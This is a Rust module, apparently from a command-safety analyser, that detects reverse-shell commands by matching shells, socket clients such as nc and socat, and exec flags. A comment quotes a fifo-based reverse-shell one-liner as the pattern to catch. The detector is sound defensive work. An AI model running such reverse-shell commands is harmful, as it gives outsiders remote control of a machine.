//! A shell whose commands come from the network.

use foretaste_protocol::{Command, address};

use crate::{
    harm::{Harm, HarmKind},
    request::Request,
    scene::{Scene, fits, has_argument, runs},
};

const SHELLS: &[&str] = &["sh", "bash", "zsh", "dash", "ksh"];
const SOCKET_CLIENTS: &[&str] = &["nc", "ncat", "netcat", "socat", "telnet", "openssl"];

pub(super) fn find(command: &Command, scene: &Scene) -> Option<Harm> {
    let transfer = command.transfer.as_ref()?;
    let starts_program =
        has_argument(command, &["-e", "-c", "--exec", "--sh-exec"]) || fits(command, "socat exec:*|system:*");
    // As in `cat fifo | sh -i | nc host 1 > fifo`.
    let is_fed_by_shell =
        scene.commands(&command.input_from).any(|source| runs(source, SHELLS) && has_argument(source, &["-i"]));
    let is_remote_shell = runs(command, SHELLS)
        || (runs(command, SOCKET_CLIENTS) && (starts_program || is_fed_by_shell))
        || command.inline.as_ref().is_some_and(|inline| inline.serves_shell);
    if !is_remote_shell {
        return None;
    }
    let host = transfer.addresses.first().map_or("the network".to_owned(), |spelled| address::host(spelled));
    Some(
        Harm::new(HarmKind::RemoteShell, "a shell on this machine", Request::any_of(["reverse shell"]))
            .with_destination(host),
    )
}
